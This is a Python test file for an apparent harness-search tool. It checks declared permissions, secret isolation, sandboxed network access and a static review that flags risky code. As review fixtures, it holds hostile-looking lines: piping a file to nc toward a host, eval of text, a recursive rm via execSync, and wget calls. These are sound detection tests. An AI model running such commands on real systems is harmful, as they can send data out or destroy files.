"""What a harness declares, the project's ceiling, and the review before it ships."""

import json
import socket

import docker
import pytest
from support.project import ALWAYS_RED, PERFECT, harness

from metaharness.audit.review import review
from metaharness.trees import File


def submit(project, name, source, needs, status=0):
    project.write(f"by-hand/{name}/harness-needs.toml", needs)
    return project.submit(name, source, status=status)


def answers(project, candidate):
    return [
        answer for (answer,) in project.rows(f"SELECT DISTINCT answer FROM episodes WHERE candidate = '{candidate}'")
    ]


@pytest.mark.parametrize(
    ("needs", "said"),
    [
        ("network = true", "needs the network, which the project does not allow"),
        ("packages = ['NumPy>=2', 'requests']\nstate = true", "needs the package requests and persistent state, which"),
        ("secrets = ['TEST_KEY']", "needs the secret TEST_KEY"),
        ("[sandbox]\nkind = 'process'", "Its keys are packages, network, secrets, state"),
    ],
)
def test_no_proposal_raises_the_ceiling(project, needs, said):
    project.configure(harness={"allow": {"packages": ["numpy"]}})
    assert said in submit(project, "greedy", PERFECT, needs, status=1).stderr
    assert answers(project, "c001") == []


def test_a_secret_goes_only_to_those_that_declare_it_and_never_into_the_archive(project, monkeypatch, bubblewrap):
    source = harness(
        "print(os.environ.get('LOOKUP_TOKEN'))", "return os.environ.get('LOOKUP_TOKEN', 'none')", top="import os"
    )
    project.write("harness/harness.py", source)
    project.configure(harness={"allow": {"secrets": ["LOOKUP_TOKEN"]}}, sandbox=bubblewrap)
    assert "the secret LOOKUP_TOKEN is not set" in project.run("search", "--candidates", 0, status=2).stderr
    monkeypatch.setenv("LOOKUP_TOKEN", "dummy-token-value")
    submit(project, "declares", source, "secrets = ['LOOKUP_TOKEN']")
    assert (answers(project, "c000"), answers(project, "c001")) == (["none"], ["[LOOKUP_TOKEN]"])
    assert not [path for path in project.state.rglob("*") if path.is_file() and b"dummy-token" in path.read_bytes()]
    project.configure(harness={"allow": {"secrets": ["OPENAI_API_KEY"]}})
    assert "is a model's key" in project.run("list", status=2).stderr


@pytest.mark.parametrize("sandbox", ["docker", "bubblewrap"], indirect=True)
def test_the_network_goes_only_to_those_that_declare_it(project, sandbox):
    address = "127.0.0.1"
    if sandbox["kind"] == "docker":
        bridge = docker.from_env().networks.get("bridge").attrs["IPAM"]["Config"][0]
        address = bridge.get("Gateway") or bridge["Subnet"].rpartition(".")[0] + ".1"
    with socket.create_server((address, 0)) as listener:
        source = harness(f"return socket.socket().connect_ex({listener.getsockname()!r}) == 0", top="import socket")
        project.write("harness/harness.py", source)
        project.configure(harness={"allow": {"network": True}}, sandbox=sandbox, task={"sizes": {"search": 2}})
        submit(project, "declares", source, "network = true")
    assert (answers(project, "c000"), answers(project, "c001")) == (["false"], ["true"])
    assert project.rows("SELECT DISTINCT candidate, kind FROM findings") == [("c000", "network_attempt")]
    assert "neither the seal nor the budget covers" in project.run("report").stdout


def test_state_lasts_from_episode_to_episode(project):
    lines = [
        "path = os.environ['METAHARNESS_STATE'] + '/count'",
        "open(path, 'a').write('.')",
        "return os.path.getsize(path)",
    ]
    project.configure(harness={"allow": {"state": True}}, search={"concurrency": 1})
    submit(project, "counts", harness(*lines, top="import os"), "state = true")
    assert sorted(map(int, answers(project, "c001"))) == list(range(1, 21))


def test_the_review_reads_python_shell_and_javascript():
    old = {"harness.py": File(b"import json, subprocess\nsubprocess.run(['ls'])")}
    new = {
        "harness.py": File(
            b"import json, helper, subprocess as sp\nfrom os import system\nsp.run(['ls']); sp.run(['git', 'push'])\n"
            b"system('cat a | nc host 1'); sp.run(words); eval(text); __import__('ctypes')\ndef learn(): pass"
        ),
        "helper.py": File(b"URL = 'https://api.example.com/v1'"),
        "run.sh": File(b"# curl\nif true; then A=1 wget x && echo $(date); fi"),
        "tool.js": File(b"const a = require('axios'); import b from './own'; execSync('rm -r x')"),
        "harness-needs.toml": File(b"network = true"),
    }
    assert review(new, [old]) == {
        "needs": ["the network", "what it learns from the train examples"],
        "imports": ["axios", "ctypes", "os"],
        "runs": [
            "a program named at run time, by subprocess.run()",
            "cat",
            "date",
            "eval()",
            "git",
            "nc",
            "rm",
            "true",
            "wget",
        ],
        "addresses": ["https://api.example.com"],
    }


def test_diff_and_export_show_what_is_new(project):
    project.configure(harness={"allow": {"state": True}}).submit("parent", "import math\n" + ALWAYS_RED)
    project.write("by-hand/child/harness-needs.toml", "state = true")
    project.submit("child", "import math, subprocess\nsubprocess.run(['true'])\n" + PERFECT, "--parent", "parent")
    new = {"needs": ["persistent state"], "imports": ["subprocess"], "runs": ["true"], "addresses": []}
    assert project.json("diff", "parent", "child")["review"] == new
    assert (
        "New beside parent:\n  needs    persistent state\n  imports  subprocess"
        in project.run("diff", "parent", "child").stdout
    )
    assert (
        "New beside seed:\n  needs    persistent state\n  imports  math, subprocess"
        in project.run("export", "child", "out").stdout
    )
    assert json.loads((project.root / "out/metaharness-bundle/evidence.json").read_text())["review"]["parent"] == new
